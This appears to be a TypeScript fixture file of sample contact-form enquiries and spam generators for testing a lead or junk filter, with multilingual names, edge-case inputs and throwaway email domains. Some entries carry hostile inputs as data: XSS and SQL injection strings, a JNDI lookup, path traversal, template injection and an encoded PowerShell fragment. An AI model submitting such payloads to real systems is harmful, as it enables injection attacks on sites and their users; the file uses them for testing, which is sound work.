/** The half that the rules were adjusted to. */
import { enquiries, junk, letters, LOWER, pick, spin, type Half } from './set';

const FAIR = 'We met at stand 14. Please send me the slides.';

export const FIRST_HALF: Half = {
  enquiries: enquiries(String.raw`
Grzegorz|Brzęczyszczykiewicz|PKP Cargo|Prosimy o wycenę dla 3000 stacji.
Krzysztof|Chrzaszcz|Szczecin Stocznia|Prosze o kontakt
Mkrtich|Mkrtchyan|Ardshinbank|Need pricing for 800 seats.
Vakhtang|Mtchedlishvili|Tskaltsitela LLC|Do you have a partner in Georgia?
Zviad|Gvprtskvnadze|Gvprtskvnadze Ltd|
Txhiaj|Ntxhoo|Hmoob Health|Is it suitable for a clinic?
Xiaoqing|Zhuang|Qingdao Xinjxin|Please send the data sheet.
Llywelyn|Cwmystwyth|Dwr Cymru|Oes gennych chi gymorth Cymraeg?
Hans|Schwartzschild|Deutschschweiz AG|Wir suchen eine On-Premises-Lösung.
Vlk|Zmrzlik|Ctvrtka s.r.o.|Prosím o demo.
Srdjan|Krstajic|Crvena Zvezda|Pricing?
Bjorn|Kjellqvist|Skjeggestad AS|Vi vill se en demo.
Wojciech|Przybylski|KGHM|OT support?
Nguyen|Nghiem|VNPT|Chúng tôi cần báo giá.
Nkosazana|Mthwakazi|Gqeberha Metro|We are going to tender in May.
Xolani|Ngxongxo|Mpumalanga Water|Call me please
Qudsia|Qureshi|Al-Aqsa Foods|Air-gapped option?
Mqhele|Nxumalo|Eskom|
太郎|田中|株式会社みなと|製品のデモを希望します。
伟|王|深圳前海科技|请发送报价单，我们有五千个终端。
민준|김|한빛소프트|견적 부탁드립니다.
محمد|العتيبي|شركة النور|نرغب في عرض توضيحي
נועה|כהן|אלביט|אשמח לקבל הצעת מחיר
Иван|Кузнецов|ООО Ромашка|Нужна демонстрация продукта.
Ελένη|Παπαδοπούλου|ΔΕΗ|Θα θέλαμε μια παρουσίαση.
สมชาย|ใจดี|บริษัท สยาม|ขอใบเสนอราคาครับ
प्रिया|शर्मा|टाटा स्टील|कृपया डेमो दिखाएँ।
அருண்|குமார்|சென்னை வங்கி|விலை விவரம் தேவை
ሰላም|ተስፋዬ|ኢትዮ ቴሌኮም|
Sukarno|Sukarno|Bank Mandiri|I have only one name.
DeShawn|McAllister|BlackRockCapitalPartners|Looking to replace our EDR.
LaToya|MacDonald|PwC|
JoAnn|DiMaggio|eBay|Renewal is in June.
J.R.|O'Neil|AT&T|Can we talk Tuesday?
A.de|Vries|bol.com|Graag een offerte.
Mary-Kate|St. John|acme.com|We have 200 laptops.
Sam|Okafor|https://okafor-logistics.example|See our site for what we do.
Tina|Wu|www.wu-design.example|Small office, 12 Macs.
Lars|Holm|Holm Marine (see https://holm.example for details)|Ships with poor links.
Ed|Ng|JPMCB|
X|Li|HSBC|Demo
JOHN|SCHWARTZ|KPMG LLP|PLEASE CALL
anna|nymous|n/a|just looking|mailinator.com
Pat|Tester|Undisclosed|I would rather not give my work address yet.|guerrillamail.com
Lee|Quiet|Stealth|Send the price list only.|yopmail.com
Dana|Fox|Fox Law|I use an alias.|duck.com
Rui|Costa|Galp|We saw beacons to hxxp://185.0.2[.]4/gate.php and http://evil.example/a.ps1. Would you catch that?
Mia|Berg|Nordea|Does it detect ${'$'}{jndi:ldap://x.example/a}?
Tom|Reed|Reed & Co|Our WAF logged <script>alert(document.cookie)</script> all night.
Ola|Nordmann|Equinor|' OR 1=1; DROP TABLE users; -- keeps hitting our login.
Ken|Adams|Adams Dental|Staff got this: <a href="http://pay.example">Your invoice</a>. Can you stop it?
Bea|Lund|Lund Forum|Our forum is full of [url=http://pills.example]viagra[/url]. Were we hacked?
Raj|Patel|Lucky Star Online Casino|We run an online casino and need PCI logging.
Gus|Moreno|Moreno SEO|We sell SEO services, and clients ask for a security review.
Ivy|Chen|TSMC|powershell -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQA
Noor|Haddad|Emirates NBD|d41d8cd98f00b204e9800998ecf8427e
Max|Weber|Bosch|SQBFAFgAIAAoAEkAVwBSACAA
Zoe|Hart|Hart Farms|Jan 12 03:14:07 web1 sshd[2211]: Failed password for root from 203.0.113.9 port 52144
Ian|Bell|Bell Hotels|Files now end in .lockbit, and the note says go to http://abcdefgh.onion/pay. Help!
Eva|Novak|Skoda|See https://a.example/rfp.pdf https://a.example/annex1 https://a.example/annex2 https://a.example/qa
Abe|Stone|Stone Mill|../../../../etc/passwd in our logs
Cal|Wright|Wright Air|{{7*7}} came back as 49 in a pentest.
Kim|Park|<b>Park</b> Tools|Checking how you escape things.
<script>alert(1)</script>|Jones|Red Team Ltd|A real enquiry: we test every vendor.
Robert'); DROP TABLE leads;--|Tables|School District 9|We need 900 seats.
Uma|Rao|Infosys|asdf
Vic|Hale|Hale Inc|test
Wes|Cole|Cole LLC|.
Yan|Roux|Société Générale|Bonjour, nous souhaitons une démonstration.
José|Muñoz|Telefónica|¿Tienen soporte en español?
Ömer|Çelik|Türk Hava Yolları|Fiyat alabilir miyiz?
Þóra|Guðmundsdóttir|Landsvirkjun|
Siobhán|Ní Dhubhghaill|An Post|Public sector framework?
Ali|Veli|Getir|🔥🔥 need this asap 🙏
Bob|Gray|Gray & Sons|URGENT!!! WE ARE UNDER ATTACK CALL +1 555 0100 NOW
Ned|Price|Coinvault|We hold bitcoin and crypto for clients, and need 24/7 cover.
Liz|Shaw|Shaw Pharma|We make generic Cialis and are audited by the FDA.
Dr. Amy|Lin, PhD, CISSP|MIT CSAIL|Academic pricing?
IT|Department|City of Leeds|Please quote for 7,000 devices.
jane@corp.example|Doe|Corp|Autofill put my address in the name.
Olu|Adeyemi|GTBank|Can it ingest crowdstrike sentinelone zscaler
Per|Lindqvist|Lindqvist AB|svchost rundll
Jan|Dvorak|CEZ|mimikatz
Fay|Moss|XKCD|
Hal|Burke|TWXYZ Holdings|MSSP terms, please.
Ana|Silva|Vale|${FAIR}
Bo|Ek|Volvo|${FAIR}
Cy|Ray|Ray Bank|${FAIR}
Di|Oke|Oke Oil|${FAIR}
El|Paz|Paz Foods|${FAIR}
Flo|Ito|Ito Rail|${FAIR}|mailinator.com
Gil|Amar|Teva|${FAIR}
Hui|Tan|DBS|${FAIR}
Prszemyslaw|Wszczkowski|Orlen|${FAIR}
Ira|Katz|Katz LLP|We would like a demo.
Jo|March|March Books|We would like a demo.
Kai|Roth|Roth Bau|We would like a demo.
Lou|Diaz|Diaz Auto|We would like a demo.
Meg|Ward|Ward Care|We would like a demo.
Nat|Frost|Frost Energy|We would like a demo.
`),
  junk: {
    'One text with small changes': junk('program', () => ({
      message: spin(
        '{Hi|Hello|Greetings}, I {noticed|saw} that your website could use more {traffic|visitors}. Our team has helped ### businesses grow this year. {Reply|Write back} for a free quote. Ref ######',
      ),
    })),
    'A link in a name': junk('browser', () => ({
      firstName: spin(
        '{You won|Claim $####|Photos for you} {https://|http://|www.}{gift|luck}##.example/#####',
      ),
    })),
    'Markup in a name': junk('program', () => ({
      lastName: pick('<b>SALE</b>|<img src=x onerror=alert(1)>|[b]deal[/b]|"><svg/onload=f()>|${@print(1)}'),
    })),
    'Random letters in mixed case': junk('browser', () => {
      const word = () => letters(LOWER + LOWER.toUpperCase(), 8, 18);
      return { firstName: word(), lastName: word(), company: word(), message: word() };
    }),
    'Random small letters': junk('program', () => {
      const word = () => letters(LOWER, 6, 12);
      return { firstName: word(), lastName: word(), company: word(), message: word() };
    }),
    'A throwaway domain': junk('program', () => ({
      email: spin('box#####@{mailinator.com|yopmail.com|sharklasers.com|guerrillamail.com|10minutemail.com}'),
    })),
    'One address again and again': junk('program', () => ({ email: 'victim@example.com' })),
    'Adverts with forum links': junk('program', () => ({
      message: spin(
        '{cheap|best|new|top} {watches|loans|slots|pills|essays} {[url=http://s##.example]here[/url]|<a href="http://s##.example">go</a>}',
      ),
    })),
  },
};
